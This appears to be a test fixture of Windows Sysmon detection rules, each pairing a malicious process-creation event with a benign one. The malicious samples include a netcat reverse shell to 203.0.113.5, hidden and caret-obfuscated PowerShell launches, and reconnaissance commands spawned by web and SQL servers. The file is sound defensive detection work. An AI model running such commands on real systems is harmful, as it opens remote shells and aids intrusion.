- rule: Office application started a shell or script host
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Program Files\Microsoft Office\WINWORD.EXE',
      Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c start update.js'}
  innocent: {Image: 'C:\Windows\splwow64.exe', CommandLine: 'C:\Windows\splwow64.exe 8192'}
- rule: Web server started a shell or system tool
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Windows\System32\inetsrv\w3wp.exe',
      Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c whoami'}
  innocent: {Image: 'C:\Windows\Microsoft.NET\Framework64\v4.0.30319\csc.exe',
    CommandLine: 'C:\Windows\Microsoft.NET\Framework64\v4.0.30319\csc.exe /noconfig'}
- rule: SQL Server started a shell
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\MSSQL\Binn\sqlservr.exe', Image: 'C:\Windows\System32\cmd.exe',
      CommandLine: 'cmd /c whoami'}
  innocent: {Image: 'C:\MSSQL\Binn\SqlDumper.exe', CommandLine: 'C:\MSSQL\Binn\SqlDumper.exe 1200'}
- rule: Shell or script host started through WMI
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Windows\System32\wbem\wmiprvse.exe',
      Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c hostname'}
  innocent: {Image: 'C:\Windows\System32\WerFault.exe', CommandLine: 'WerFault -u -p 1200'}
- rule: Script host started a shell or proxy program
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Windows\System32\wscript.exe',
      Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      CommandLine: 'powershell -w hidden -file a.ps1'}
  innocent: {ParentImage: 'C:\Windows\System32\wscript.exe', Image: 'C:\Windows\System32\conhost.exe',
    CommandLine: 'conhost 0x4'}
- rule: System process that runs no commands started a shell
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Windows\System32\lsass.exe',
      Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd'}
  innocent: {ParentImage: 'C:\Windows\System32\lsass.exe', Image: 'C:\Windows\System32\efsui.exe',
    CommandLine: 'efsui /efs /keybackup'}
- rule: Core system process has the wrong parent
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe',
      Image: 'C:\Windows\System32\svchost.exe', CommandLine: 'svchost'}
  innocent: {ParentImage: 'C:\Windows\System32\services.exe', Image: 'C:\Windows\System32\svchost.exe',
    CommandLine: 'svchost -k netsvcs'}
- rule: Program run from a staging folder
  match:
    - {log: sysmon, id: 1, Image: 'C:\Users\Public\update.exe', CommandLine: 'C:\Users\Public\update.exe'}
  innocent: {Image: 'C:\Tools\update.exe', CommandLine: 'C:\Tools\update.exe'}
- rule: Program in a user's folder started a shell
  match:
    - {log: sysmon, id: 1, ParentImage: 'C:\Users\clerk\Downloads\invoice.exe',
      Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd'}
  innocent: {ParentImage: 'C:\Windows\explorer.exe', Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd'}
- rule: Script run from a download or temporary folder
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\wscript.exe',
      CommandLine: 'wscript C:\Users\clerk\Downloads\invoice.js'}
  innocent: {Image: 'C:\Windows\System32\cscript.exe', CommandLine: 'cscript C:\Windows\System32\slmgr.vbs /dlv'}
- rule: Shell connected to a network socket
  match:
    - {log: sysmon, id: 1, Image: 'C:\Tools\nc.exe',
      CommandLine: 'C:\Tools\nc.exe 203.0.113.5 443 -e cmd.exe'}
  innocent: {Image: 'C:\Tools\nc.exe', CommandLine: 'C:\Tools\nc.exe -z 192.0.2.5 443'}
- rule: Obfuscated command line
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c p^ow^er^sh^ell -nop'}
  innocent: {Image: 'C:\Windows\System32\cmd.exe', CommandLine: 'cmd /c echo a ^& b'}
